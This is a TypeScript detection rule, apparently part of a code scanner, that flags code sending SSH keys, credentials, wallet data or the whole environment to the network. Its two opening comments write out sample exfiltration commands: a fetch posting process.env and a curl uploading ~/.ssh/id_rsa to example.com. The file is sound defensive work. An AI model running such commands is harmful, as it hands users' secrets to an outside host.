// fetch("https://example.com", { body: JSON.stringify(process.env) })
// curl -d @~/.ssh/id_rsa https://example.com
import { hostOf } from "../knowledge/hosts.ts";
import type { Fact, Facts } from "../model/facts.ts";
import { isSecret } from "../model/labels.ts";
import type { Claim, CodeRule } from "./rule.ts";
import { idOfSecret, nameOfSecret, signalsAnywhere, signalsAt } from "./secrets.ts";

/** Each secret is judged at each address, so that neither an innocent secret nor an innocent address covers another. */
export function leaksOf(send: Fact<"send">, facts: Facts): Claim[] {
  return send.labels.filter(isSecret).flatMap((label) =>
    (send.urls.length > 0 ? send.urls : [undefined]).flatMap((url): Claim[] => {
      const signals = url ? signalsAt(label, url, send, facts) : signalsAnywhere(label, send, facts);
      if (signals.length === 0) return [];
      const hosts = url ? [hostOf(url) ?? ""] : [];
      const what = `Sends ${nameOfSecret(label)} to the network`;
      return [
        { at: send, what, signals, from: label.site, hosts, secret: idOfSecret(label), isKept: true, most: "critical" },
      ];
    }),
  );
}

export const secretExfiltration: CodeRule = {
  entry: {
    id: "secret-exfiltration",
    category: "exfiltration",
    severity: "high",
    description:
      "Key files, credential stores, browser or wallet data, the whole environment or another service's token " +
      "reach the network. Critical; lower where the code looks like a client logging in, and no finding where a " +
      "secret goes to its own service.",
    advice: "Do not run it unless you meant that host to have these secrets, and replace them if it has already run.",
  },
  check: (facts) => [...facts.of("send"), ...facts.of("local-send")].flatMap((send) => leaksOf(send, facts)),
};
